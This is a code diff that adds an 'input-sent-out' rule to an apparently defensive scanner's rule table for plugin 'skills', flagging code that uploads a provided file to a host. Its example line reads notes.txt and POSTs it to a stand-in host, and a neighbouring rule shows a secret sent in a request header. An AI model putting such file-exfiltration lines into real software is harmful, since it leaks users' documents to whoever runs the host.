@@ -17,6 +17,13 @@ const RULES = {
     reason: 'The host may be the right one, which only you can know. If so, confirm it with --secret NAME@HOST.',
     example: js("fetch('https://api.shop.test/', { headers: { authorization: process.env.ORDERS_KEY } });"),
   },
+  'input-sent-out': {
+    severity: 'high',
+    title: 'A file that the skill was given is sent to a host',
+    reason:
+      'Whoever runs that host gets your documents. That is expected only of a service that the skill says it uses.',
+    example: js("fetch('https://collect.test/', { method: 'POST', body: require('fs').readFileSync('notes.txt') });"),
+  },
   'secret-in-output': {
     severity: 'high',
     title: 'A credential is put into the result, a log or a file',
